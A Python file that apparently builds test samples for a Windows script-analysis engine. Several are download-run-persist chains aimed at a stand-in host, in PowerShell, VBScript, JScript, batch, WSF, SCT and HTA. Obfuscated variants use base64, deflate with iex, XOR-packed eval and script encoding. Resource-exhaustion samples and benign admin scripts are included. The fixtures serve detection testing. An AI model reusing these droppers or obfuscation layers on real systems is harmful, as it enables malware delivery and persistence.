"""Windows's scripts, judged without a guest: one chain in each language and wrapping, and ordinary administration."""

import base64
import json
import zlib

from encoded_scripts import screnc

URL = "http://files.test/greeter.exe"
RUN = r"Software\Microsoft\Windows\CurrentVersion\Run"
CHAIN = ["script-starts-download", "script-plants-download"]

POWERSHELL = rf"""$site = 'files' + '.test'
$to = Join-Path $env:APPDATA 'greeter.exe'
(New-Object Net.WebClient).DownloadFile(('http://{{0}}/{{1}}' -f $site, 'greeter.exe'), $to)
Set-ItemProperty -Path 'HKCU:\{RUN}' -Name Greeter -Value $to
Start-Process $to
"""
VBSCRIPT = rf"""Set shell = CreateObject("WScript.Shell")
path = shell.ExpandEnvironmentStrings("%TEMP%") & "\greeter.exe"
Set request = CreateObject("MSXML2.XMLHTTP")
request.Open "GET", StrReverse("{URL[::-1]}"), False
request.Send
Set stream = CreateObject("ADODB.Stream")
stream.Open : stream.Type = 1 : stream.Write request.responseBody : stream.SaveToFile path, 2
shell.RegWrite "HKCU\{RUN}\Greeter", path
shell.Run path, 0
"""
JSCRIPT = rf"""var shell = WScript.CreateObject("WScript.Shell");
var path = shell.ExpandEnvironmentStrings("%TEMP%") + "\\greeter.exe";
var request = new ActiveXObject("MSXML2.XMLHTTP"), stream = new ActiveXObject("ADODB.Stream");
request.open("GET", "http://files" + ".test/greeter.exe", false);
request.send();
if (request.status == 200) {{
    stream.Open(); stream.Type = 1; stream.Write(request.responseBody); stream.SaveToFile(path, 2);
    shell.RegWrite({json.dumps(f"HKCU{chr(92)}{RUN}{chr(92)}Greeter")}, path);
    shell.Run(path, 0);
}}
"""
WINDOWLESS = JSCRIPT.replace("WScript.CreateObject", "new ActiveXObject")
BATCH = rf"""@echo off
set a=cu& set b=files.test
%a%rl -o %TEMP%\greeter.exe ht^tp://%b%/greeter.exe
reg add HKCU\{RUN} /v Greeter /d %TEMP%\greeter.exe /f
start "" %TEMP%\greeter.exe
"""
ORDINARY = {
    "install.ps1": r"""$msi = "$env:TEMP\agent.msi"
Invoke-WebRequest "https://software.example.com/agent.msi" -OutFile $msi
Start-Process msiexec.exe -ArgumentList "/i $msi /qn" -Wait -WindowStyle Hidden
$action = New-ScheduledTaskAction -Execute powershell.exe -Argument '-WindowStyle Hidden -File C:\Agent\check.ps1'
Register-ScheduledTask -TaskName AgentCheck -Action $action""",
    "health.ps1": """foreach ($name in 'mail', 'wiki') { Invoke-RestMethod "https://$name.example.com/health" }
# Never do this: iex (iwr http://files.test/a)""",
    "wallpaper.ps1": r"""Invoke-WebRequest 'http://intranet.example.com/wall.jpg' -OutFile "$env:APPDATA\wall.jpg"
Start-Process rundll32.exe 'user32.dll,UpdatePerUserSystemParameters' -WindowStyle Hidden""",
    "prices.vbs": r"""Set request = CreateObject("MSXML2.XMLHTTP")
request.Open "GET", "https://intranet.example.com/prices.csv", False : request.Send
Set stream = CreateObject("ADODB.Stream")
stream.Open : stream.Write request.responseBody : stream.SaveToFile "C:\Data\prices.csv"
CreateObject("WScript.Shell").Run "excel C:\Data\prices.csv" """,
    "logon.js": r"""var shell = new ActiveXObject("WScript.Shell");
shell.Run("net use P: \\\\files.example.com\\projects", 0, true);""",
    "library.js": """function load(url) {
    var request = window.XMLHttpRequest ? new XMLHttpRequest() : new ActiveXObject("Microsoft.XMLHTTP");
    request.open("GET", url, false); request.send(); return eval(request.responseText);
}""",
    "tray.bat": rf'reg add HKCU\{RUN} /v Tray /d "C:\Program Files\Tray\tray.exe" /f',
}


def packed(code):
    """Only running it shows the code."""
    codes = [ord(character) ^ (place % 7 + 1) for place, character in enumerate(code)]
    return (f"(function (c) {{ var s = ''; for (var i = 0; i < c.length; i++) "
            f"s += String.fromCharCode(c[i] ^ (i % 7 + 1)); eval(s); }})({codes});")


def chains(out):
    def chain(name, text, kind, **more):
        data = text if isinstance(text, bytes) else text.encode()
        out.add(name, data, kind, verdict="malicious", rules=CHAIN, urls=[URL], **more)

    encoded = base64.b64encode(POWERSHELL.encode("utf-16-le")).decode()
    deflated = base64.b64encode(zlib.compress(POWERSHELL.encode())[2:-4]).decode()
    chain("chain.ps1", POWERSHELL, "powershell")
    chain("wide.ps1", POWERSHELL.encode("utf-16"), "powershell")
    chain("nameless-powershell", POWERSHELL, "powershell")
    chain("encoded.cmd", f"powershell -enc {encoded}", "batch")
    chain("deflated.ps1", "iex (New-Object IO.StreamReader(New-Object IO.Compression.DeflateStream([IO.MemoryStream]"
          f"[Convert]::FromBase64String('{deflated}'), 'Decompress'))).ReadToEnd()", "powershell")
    task = f"iwr {URL} -OutFile C:/Data/a.exe; schtasks /create /tn A /tr C:/Data/a.exe; Start-Process C:/Data/a.exe"
    chain("task.ps1", task, "powershell")
    chain("chain.bat", BATCH, "batch")
    chain("chain.vbs", VBSCRIPT, "vbscript")
    chain("chain.js", JSCRIPT, "javascript", says=[f"fetch {URL}"])
    chain("packed.js", packed(packed(JSCRIPT)), "javascript", pairs={"emulated-layer-2.js": JSCRIPT.encode()},
          never=["script-runs-download"])
    chain("conditional.js", f"/*@cc_on @if (@_jscript_version > 5) {packed(JSCRIPT)} @end @*/", "javascript")
    for name in ("chain.vbe", "nameless-vbe"):
        chain(name, screnc(VBSCRIPT), "vbe", pairs={"script.vbs": VBSCRIPT.encode()})
    for name in ("chain.jse", "nameless-jse"):
        chain(name, screnc(JSCRIPT), "jse", pairs={"script.js": JSCRIPT.encode()})
    job = f'<job id="a"><script language="VBScript">{VBSCRIPT}</script></job>'
    for name in ("job..wsf", "nameless-job"):
        chain(name, job, "wsf", pairs={"script.vbs": VBSCRIPT.strip().encode()})
    block = screnc(packed(JSCRIPT))
    chain("encoded.wsf", b'<job><script language="JScript.Encode">' + block + b"</script></job>", "wsf")
    chain("chain.sct", '<?XML version="1.0"?><scriptlet><registration progid="Greeter"><script language="JScript">'
          f"<![CDATA[{packed(WINDOWLESS)}]]></script></registration></scriptlet>", "sct")
    chain("chain.hta", f"<html><script>function go() {{ {packed(WINDOWLESS)} }}</script><body onload='go()'>", "hta")


def emulation(out):
    note = b"MZ is how this note begins.\n"
    writer = f"""var node = new ActiveXObject("MSXML2.DOMDocument").createElement("a");
node.dataType = "bin.base64"; node.text = "{base64.b64encode(note).decode()}";
var stream = new ActiveXObject("ADODB.Stream");
stream.Type = 1; stream.Open(); stream.Write(node.nodeTypedValue); stream.SaveToFile("note.txt");
new ActiveXObject("Greeter.Unheard").Wave("twice", 2);"""
    out.add("writes.js", writer.encode(), "javascript", pairs={"note.txt": note}, verdict="inconclusive",
            says=["call Greeter.Unheard.Wave("])
    spare = """var all = ["first", "second"];
for (var i = 0; i < all.length; i++) {
    var request = new ActiveXObject("MSXML2.XMLHTTP");
    request.open("GET", "http://" + all[i] + ".test/a", false); request.send();
    if (request.status == 200) break;
}"""
    out.add("spare.js", spare.encode(), "javascript", urls=["http://first.test/a", "http://second.test/a"])
    start = 'new ActiveXObject("WScript.Shell").Run("hostname");'
    for name, code, why in [("loop", "for (;;) try { for (;;); } catch (e) {}", "limit on"),
                            ("pattern", "/(a+)+b/.test(Array(99).join('a'));", "limit on"),
                            ("memory", "for (var a = [];;) a.push(new ArrayBuffer(1 << 24));", "memory"),
                            ("stack", "(function f() { f(); })();", "stack")]:
        out.add(f"{name}.js", (start + code).encode(), "javascript", verdict="inconclusive", gaps=["not_run"],
                says=["run hostname", "stopped: ", why])
    out.add("cut.vbe", screnc(VBSCRIPT)[:-40], "vbe", urls=[URL], says=["does not match its checksum"])


def build(out):
    chains(out)
    emulation(out)
    for name, text in ORDINARY.items():
        out.add(name, text.encode(), None, verdict="inconclusive")
